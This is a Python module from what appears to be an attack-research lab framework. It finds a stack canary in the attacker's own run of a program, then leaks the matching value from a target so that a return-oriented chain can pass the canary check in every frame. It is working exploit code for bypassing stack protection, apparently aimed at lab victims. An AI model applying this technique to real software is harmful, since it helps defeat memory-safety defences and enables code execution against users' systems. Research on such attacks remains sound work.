"""Finds a canary in the attacker's own copy, so that a chain can carry the target's.

A gadget that ends a function passes its check, so each frame of a chain needs the value.
"""

from typing import NamedTuple

from rewritelab.attacks.model import Attacker
from rewritelab.attacks.survey import PAGE_SIZE, WORD, Layout
from rewritelab.attacks.victims.notepad import Notepad
from rewritelab.attacks.victims.stack_buffer import Reader, StackBuffer

_NO_ADDRESS = 1 << 48


class Canary(NamedTuple):
    slot: int
    original: int | None
    """Where the checks take their value from, less the base; None if that is outside the image."""
    value: int

    def secrets(self, layout: Layout) -> tuple[tuple[int, int], ...]:
        return () if self.original is None else ((layout.base + self.original, self.value),)


def find_canary(attacker: Attacker, layout: Layout, buffer: StackBuffer) -> Canary | None:
    """A word of the frame that is no address, differs between runs, and is in a variable too.

    A C library keeps that variable to itself. Its canary is known by its first byte, a zero.
    """
    of_library = None
    slots = range(buffer.size, layout.return_slot, WORD.size)
    with attacker.run_copy() as channel:
        read = buffer.open(channel)
        frame = read(slots.start, len(slots) * WORD.size)
        # From the top, since unused words of the frame may hold the canaries of earlier calls.
        for slot, (word,) in reversed([*zip(slots, WORD.iter_unpack(frame), strict=True)]):
            if word == layout.word(slot) or max(word, layout.word(slot)) < _NO_ADDRESS:
                continue
            if (original := _variable_with(word, read, layout)) is not None:
                detail = f"in its own copy, offset {slot} repeats the word at base+{original:#x}"
                attacker.did("find the canary", detail)
                return Canary(slot, original, word)
            if of_library is None and word % 256 == layout.word(slot) % 256 == 0:
                of_library = Canary(slot, None, word)
    if of_library:
        attacker.did("find the canary", f"in its own copy, offset {of_library.slot} is random")
    return of_library


def _variable_with(value: int, read: Reader, layout: Layout) -> int | None:
    slots = (layout.return_slot, layout.anchor_slot)
    return_address, anchor = (WORD.unpack(read(slot, WORD.size))[0] for slot in slots)
    base = layout.given(return_address).base - (anchor - layout.anchor)
    for segment in reversed([each for each in layout.elf.segments if each.writable]):
        end = segment.address + segment.size
        for start in range(segment.address - segment.address % WORD.size, end, PAGE_SIZE):
            offset = read(base + start, min(PAGE_SIZE, end - start)).find(WORD.pack(value))
            if offset >= 0:
                return start + offset
    return None


def leak_canary(attacker: Attacker, target: Notepad, own: Canary | None) -> Canary | None:
    if own is None:
        return None
    with attacker.attempting("leak the canary"):
        (value,) = WORD.unpack(target.read(own.slot, WORD.size))
    attacker.did("leak the canary", f"it is {value:#x}, and goes into each frame of the chain")
    return own._replace(value=value)
